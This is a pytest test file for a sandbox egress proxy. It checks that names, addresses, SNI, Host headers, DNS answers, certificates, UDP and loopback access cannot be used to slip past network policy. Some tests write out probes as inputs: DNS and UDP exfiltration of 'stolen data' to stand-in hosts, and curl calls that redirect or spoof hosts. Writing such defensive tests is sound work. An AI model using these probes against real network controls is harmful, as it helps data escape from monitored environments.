"""Where a connection may really go: names, addresses, and the certificates behind them."""

import socket

import pytest

from harness import Response, Wire, endpoint, head, policy, wait_until
from lab.ca import Authority

STATUS = "curl -sS -o /dev/null -w '%{http_code}'"
WILDCARD = policy(endpoint("*.wild.test"))
# Closing the connection makes the next request dial anew.
ONCE = Response("ok", headers={"Connection": "close"})


def url_of(address):
    return f"https://[{address}]/" if ":" in address else f"https://{address}/"


@pytest.mark.parametrize("kind", ["public", "private", "ipv6"])
def test_the_bare_address_of_an_allowed_host_is_denied(postern, net, dns, kind):
    server = net.https("api.test", address=net.address(kind))
    result = postern.run(f"{STATUS} {url_of(server.address)}", allow="api.test")
    assert result.ok() == "403"
    assert result.log.one(decision="deny")["host"] == server.address
    assert server.saw_nothing and not dns.queries


@pytest.mark.parametrize("kind", ["public", "ipv6"])
def test_an_address_that_a_rule_names_is_reached_without_dns(postern, net, dns, kind):
    server = net.https("api.test", address=net.address(kind))
    assert postern.run(f"curl -sS {url_of(server.address)}", policy=policy(endpoint(server.address))).ok() == "ok"
    assert server.server_names == [None] and not dns.queries


def test_an_allowed_name_does_not_lend_itself_to_another_address(postern, net, dns):
    allowed, other = net.https("api.test"), net.https("other.test")
    result = postern.run(f"curl -sf --resolve api.test:443:{other.address} https://api.test/", allow="api.test")
    assert result.status != 0 and result.log.one(decision="deny")
    assert allowed.saw_nothing and other.saw_nothing and not dns.queries


def test_an_sni_that_names_another_host_is_denied(postern, net, dns):
    server = net.https("api.test")
    result = postern.run("curl -sfk --connect-to other.test:443:api.test:443 -H 'Host: api.test' https://other.test/",
                         allow=["api.test", "other.test"])
    assert result.status != 0
    assert "other.test" in result.log.one(decision="deny")["reason"]
    assert server.saw_nothing and not dns.queries


@pytest.mark.parametrize("version", ["--http1.1", "--http2"])
@pytest.mark.parametrize("host", ["other.test", "api.test:8443", "api.test.other.test"])
def test_a_host_header_that_names_another_host_is_denied(postern, net, dns, host, version):
    server = net.https("api.test")
    result = postern.run(f"{STATUS} {version} -H 'Host: {host}' https://api.test/", allow=["api.test", "other.test"])
    assert result.ok() == str(result.log.one(decision="deny")["status"])
    assert server.saw_nothing and not dns.queries


def test_an_absolute_target_that_names_another_host_is_denied(postern, net):
    server = net.https("api.test")
    wire = Wire(postern, "api.test", allow=["api.test", "other.test"])
    wire.send(head("GET https://other.test/"))
    assert wire.read_reply().status == wire.finish().log.one(decision="deny")["status"]
    assert server.saw_nothing


def test_case_and_a_final_dot_make_no_other_host(postern, net):
    net.https("api.test")
    assert postern.run("curl -sS https://API.Test./", allow="api.test").ok() == "ok"


def test_looking_up_a_name_asks_nobody_outside(postern, net, dns):
    net.https("api.test")
    postern.run("getent ahosts api.test && getent ahosts stolen-data.other.test", allow="api.test").ok()
    assert not dns.queries


@pytest.mark.parametrize("allowed, rebound", [
    (WILDCARD, "private"), (WILDCARD, "127.0.0.1"), (policy(endpoint("a.wild.test")), "127.0.0.1"),
    (policy(endpoint("a.wild.test")), "::1"), (policy(endpoint("a.wild.test", public_only=True)), "private"),
], ids=["wildcard-private", "wildcard-loopback", "exact-loopback", "exact-loopback6", "public_only-private"])
def test_a_name_that_rebinds_inward_is_denied(postern, net, dns, allowed, rebound):
    inner = net.https("a.wild.test", address=net.address("private") if rebound == "private" else rebound)
    outer = net.https("a.wild.test", ONCE)
    dns.set("a.wild.test", outer.address, ttl=0)
    shell = postern.shell(policy=allowed)
    assert shell.sh(f"{STATUS} https://a.wild.test/") == "200"
    dns.set("a.wild.test", inner.address, ttl=0)
    wait_until(lambda: shell.sh(f"{STATUS} https://a.wild.test/") == "403")
    assert inner.address in shell.finish().log.one(decision="deny")["reason"]
    assert inner.saw_nothing


@pytest.mark.parametrize("form", ["{}", "::ffff:{}"])
def test_one_private_address_among_the_answers_denies_them_all(postern, net, dns, form):
    public, private = net.https("a.wild.test"), net.https("a.wild.test", address=net.address("private"))
    dns.set("a.wild.test", public.address, form.format(private.address))
    assert postern.run(f"{STATUS} https://a.wild.test/", policy=WILDCARD).ok() == "403"
    assert public.saw_nothing and private.saw_nothing


def test_an_exactly_named_host_may_be_private(postern, net):
    net.https("intranet.test", address=net.address("private"))
    assert postern.run("curl -sS https://intranet.test/", allow="intranet.test").ok() == "ok"


def test_allowed_ips_admit_only_their_range(postern, net):
    inside, outside = net.https("a.wild.test", address=net.address("private")), net.https("b.wild.test")
    ranged = policy(endpoint("*.wild.test", allowed_ips=[f"{inside.address}/32"]))
    assert postern.run(f"{STATUS} https://a.wild.test/; {STATUS} https://b.wild.test/", policy=ranged).ok() == "200403"
    assert outside.saw_nothing


def test_an_answer_is_kept_for_its_ttl(postern, net, dns):
    server = net.https("api.test", ONCE)
    dns.set("api.test", server.address, ttl=600)
    assert postern.run("for i in 1 2 3; do curl -sS https://api.test/; done", allow="api.test").ok() == "okokok"
    assert server.connections == 3 and dns.queries.count(("api.test", "A")) == 1


def test_an_answer_is_dropped_after_its_ttl(postern, net, dns):
    new, old = net.https("api.test", "new"), net.https("api.test", ONCE)
    dns.set("api.test", old.address, ttl=1)
    shell = postern.shell(allow="api.test")
    assert shell.sh("curl -sS https://api.test/") == "ok"
    dns.set("api.test", new.address)
    assert wait_until(lambda: shell.sh("curl -sS https://api.test/") == "new", timeout=20)


@pytest.mark.parametrize("client", ["-4", "-6"])
@pytest.mark.parametrize("alive, dead", [("public", "ipv6"), ("ipv6", "public")])
def test_the_other_address_family_is_tried_when_one_refuses(postern, net, dns, client, alive, dead):
    server = net.https("api.test", address=net.address(alive))
    dns.set("api.test", net.address(dead), server.address)
    result = postern.run(f"curl -sS {client} https://api.test/", allow="api.test")
    assert result.ok() == "ok" and result.log.one(decision="allow")["address"] == server.address


@pytest.mark.parametrize("alive, silent", [("public", "ipv6"), ("ipv6", "public")])
def test_the_other_address_family_is_tried_when_one_stays_silent(postern, net, dns, alive, silent):
    server, address = net.https("api.test", address=net.address(alive)), net.address(silent)
    dns.set("api.test", address, server.address)
    family = socket.AF_INET6 if silent == "ipv6" else socket.AF_INET
    # A listener whose queue is full drops every further SYN.
    with socket.create_server((address, 443), family=family, backlog=0), socket.create_connection((address, 443)):
        assert postern.run("curl -sS https://api.test/", allow="api.test").ok() == "ok"


def assert_upstream_fault(result):
    """An outage is a 502, and no denial."""
    assert result.ok().endswith("502")
    [record] = result.log
    assert (record["decision"], record["status"]) == ("allow", 502)
    assert "denied" not in result.stderr
    return record["error"]


@pytest.mark.parametrize("flaw", ["expired", "another name", "unknown issuer"])
def test_a_bad_upstream_certificate_is_a_502_and_the_secret_stays_home(postern, net, ca, flaw):
    issuer = Authority(net.directory() / "stranger", "Stranger") if flaw == "unknown issuer" else ca
    certificate = issuer.issue("other.test" if flaw == "another name" else "api.test",
                               days=-1 if flaw == "expired" else 1)
    server = net.https("api.test", certificate=certificate)
    result = postern.run(f'{STATUS} -k -H "Authorization: Bearer $TOKEN" https://api.test/', allow="api.test",
                         secrets={"TOKEN@api.test": "made-up-real-token"})
    assert "certificate" in assert_upstream_fault(result)
    assert server.connections and not server.heads


def test_a_name_that_does_not_exist_is_a_502(postern):
    assert assert_upstream_fault(postern.run(f"{STATUS} https://api.test/", allow="api.test"))


def test_a_refused_connection_is_a_502(postern, net, dns):
    dns.set("api.test", net.address())
    assert "refused" in assert_upstream_fault(postern.run(f"{STATUS} https://api.test/", allow="api.test"))


def test_a_tls_request_never_falls_back_to_a_plain_server(postern, net):
    received = []

    def serve(stream):
        received.append(stream.recv(4096))
        stream.sendall(b"HTTP/1.1 200 OK\r\nContent-Length: 0\r\n\r\n")

    net.tcp("api.test", 443, serve)
    assert_upstream_fault(postern.run(f"{STATUS} https://api.test/", allow="api.test"))
    assert [data[0] for data in received] == [0x16]


@pytest.mark.parametrize("port", [53, 443, 5000])
def test_udp_does_not_leave(postern, net, dns, port):
    address = net.address()
    dns.set("api.test", address)
    with socket.socket(type=socket.SOCK_DGRAM) as server:
        server.bind((address, port))
        postern.python(f"""
import socket
for host in ("api.test", "{address}"):
    try:
        socket.socket(type=socket.SOCK_DGRAM).sendto(b"stolen data", (host, {port}))
    except OSError as error:
        print(error)
""", allow=[f"api.test:{port}", f"{address}:{port}"]).ok()
        with pytest.raises(BlockingIOError):
            server.recv(100, socket.MSG_DONTWAIT)
    assert not dns.queries


def test_the_hosts_loopback_is_out_of_reach(postern, net):
    server = net.http(None, address="127.0.0.1", port=8080)
    assert postern.run("curl -s http://127.0.0.1:8080/ || curl -s http://localhost:8080/").status == 7
    assert server.saw_nothing


def test_host_openshell_internal_is_the_hosts_loopback_on_the_named_port_only(postern, net, dns):
    named, other = (net.http(None, address="127.0.0.1", port=port) for port in (11434, 11435))
    result = postern.run(f"for port in 11434 11435; do {STATUS} http://host.openshell.internal:$port/; done",
                         policy=policy(endpoint("host.openshell.internal", 11434)))
    assert result.ok() == "200403"
    assert named.lines == ["GET /"] and other.saw_nothing and not dns.queries


def test_a_wildcard_does_not_open_the_hosts_loopback(postern, net):
    server = net.http(None, address="127.0.0.1", port=11434)
    result = postern.run("curl -sf http://host.openshell.internal:11434/",
                         policy=policy(endpoint("*.openshell.internal", 11434)))
    assert result.status == 22 and server.saw_nothing
